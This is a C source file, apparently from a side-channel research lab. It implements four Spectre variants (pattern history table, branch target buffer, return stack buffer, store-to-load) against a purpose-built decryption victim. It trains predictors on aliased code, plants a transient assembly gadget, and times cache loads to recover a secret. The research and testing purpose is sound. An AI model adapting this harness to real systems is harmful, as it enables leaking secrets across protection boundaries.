/* The four Spectre attacks on ct-decrypt, as untrusted code in its process that keeps to its own
 * data: it calls the victim, flushes lines and times loads. It trains the predictors on a copy of
 * the victim's code, at an address with the same low bits and with a secret of its own. A record
 * holds a 16-bit time for each line of the victim's table. */
#include "ct_decrypt.h"
#include "leaklab_attack.h"
#include "leaklab_victim_layout.h"

enum { PHT, BTB, RSB, STL };
enum { PAGE = 4096, TRAININGS = 4, HISTORY = 700, STORE_WAIT = 20000 };
#define ALIAS ((uintptr_t)1 << 36)

#ifndef VARIANT
#define VARIANT 0
#endif

typedef uint32_t (*decryption)(struct ct_parameters *);

#if VARIANT == 2
/* It makes the victim's return address slow to load. Then it calls without returning, which leaves
 * its own gadget on the return stack. The gadget runs only transiently. */
__asm__(".text; .globl ct_progress\n"
        "ct_progress:\n"
        "  mv t2, ra; fence; .insn i 0x0f, 2, x0, a0, 2; fence\n"
        "  jal 1f\n"
        "  andi t1, a0, 15; slli t1, t1, 6; ld t2, 200(s0); add t1, t1, t2; lbu t1, 0(t1)\n"
        "  fence\n"
        "2:j 2b\n"
        "1:jr t2");
#endif

static decryption copy_code(void) {
  const uintptr_t start = (uintptr_t)ct_decrypt, copy = start + ALIAS;
  const int flags = MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED;
  if (mmap((void *)(copy & -PAGE), 2 * (size_t)PAGE, PROT_READ | PROT_WRITE | PROT_EXEC, flags, -1,
           0) == MAP_FAILED)
    leaklab_fail("cannot map the copy");
  memcpy((void *)copy, (const void *)start, (uintptr_t)ct_end - start);
  __asm__ volatile(".4byte 0x0000100f" ::: "memory"); /* fence.i */
  return (decryption)copy;
}

/* The copy and the victim are both entered with one history of branches, longer than any that a
 * predictor keeps. */
__attribute__((noinline)) static void enter(decryption code, struct ct_parameters *parameters) {
#pragma GCC unroll 1
  for (int i = 0; i < HISTORY; i++) __asm__ volatile("");
  leaklab_fence();
  code(parameters);
  leaklab_fence();
}

/* gem5 25.1 never clears its store sets. But when the copy's load meets a late store, its entries
 * displace the victim's. */
static void displace_store_sets(decryption copy, struct ct_parameters *own) {
  leaklab_flush((void *)&own->result);
  enter(copy, own);
}

/* A load that has met a late store waits for it from then on: for so many cycles on the model, and
 * for so many stores on gem5 24.0. */
static void outlast_store_sets(void) {
  static volatile uint8_t own;
  const uint64_t start = leaklab_timer();
#pragma GCC unroll 16
  for (int i = 0; i < STORE_WAIT; i++) own = 0;
  while (leaklab_timer() - start < STORE_WAIT) continue;
}

void leaklab_in_process_client(const struct leaklab_victim *victim, void (*next_secret)(void),
                               char **argv) {
  static const uint8_t own_secret[CT_ROUNDS + 4], own_table[CT_TABLE_LINES][LEAKLAB_LINE];
  const uint8_t *table = victim->table;
  const decryption copy = copy_code();
  static struct ct_parameters own = {.secret = own_secret, .table = own_table};
  own.rounds = VARIANT == PHT ? 1 : CT_ROUNDS;
  own.round_function = VARIANT == BTB ? ct_publish : ct_round + ALIAS;
  own.result = &own.state;
  own.progress = ct_progress;
  const void *slow[] = {&ct_parameters.rounds, (void *)&ct_parameters.round_function, own_table,
                        (void *)&ct_parameters.result};

  leaklab_calibrate(leaklab_timed_load);
  for (uint64_t left = leaklab_option(argv, "samples", 1); left != 0; left--) {
    uint16_t record[CT_TABLE_LINES];
    next_secret();
    for (int i = 0; i < TRAININGS && VARIANT <= BTB; i++) enter(copy, &own);
    if (VARIANT == STL && leaklab_in_gem5()) displace_store_sets(copy, &own);
    if (VARIANT == STL) outlast_store_sets();
    for (size_t line = 0; line < CT_TABLE_LINES; line++) leaklab_flush(table + line * LEAKLAB_LINE);
    leaklab_flush(slow[VARIANT]);
    enter(ct_decrypt, &ct_parameters);
    for (size_t line = 0; line < CT_TABLE_LINES; line++)
      record[line] = leaklab_saturate(leaklab_timed_load(table + line * LEAKLAB_LINE));
    leaklab_emit(record, sizeof record);
  }
  leaklab_calibrate(leaklab_timed_load);
}
